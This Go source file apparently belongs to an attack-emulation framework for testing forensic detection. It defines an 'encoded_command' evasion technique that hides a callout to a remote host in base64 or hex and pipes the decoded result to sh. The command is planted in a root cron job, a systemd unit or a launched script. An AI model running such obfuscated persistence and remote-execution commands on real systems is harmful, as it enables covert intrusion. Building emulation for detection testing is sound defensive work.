package technique

import (
	"encoding/base64"
	"encoding/hex"

	"github.com/postmortem/postmortem/internal/proving/stage"
)

var encodedCommand = &Technique{
	Name: "encoded_command", Stage: stage.Evasion, ID: "T1027.010",
	Twin: "A provisioning line, encoded to survive quoting",
	Variations: []Variation{
		{Is: "base64 in a cron job", Needs: Root, Do: func(a *Act) {
			a.cronEntry("echo " + encodeCallout(a, base64.StdEncoding.EncodeToString) + " | base64 -d | sh")
		}},
		{Is: "base64 in a unit's environment", Needs: Root, Do: func(a *Act) {
			a.service("Environment=DATA=" + encodeCallout(a, base64.StdEncoding.EncodeToString) + "\nExecStart=/bin/sh -c 'echo $DATA | base64 -d | sh'\n")
		}},
		{Is: "hexadecimal in a script", Do: func(a *Act) {
			a.launch(a.write(a.programPath(), 0o755, a.script("echo "+encodeCallout(a, hex.EncodeToString)+" | xxd -r -p | sh")).Values[0])
		}},
	},
}

func encodeCallout(a *Act, encode func([]byte) string) string {
	line := a.calloutTo(a.urlOf(a.newRemote()))
	remote := a.Traces[len(a.Traces)-1]
	remote.Encoded, remote.Wrote = encode([]byte(line)), line
	return remote.Encoded
}
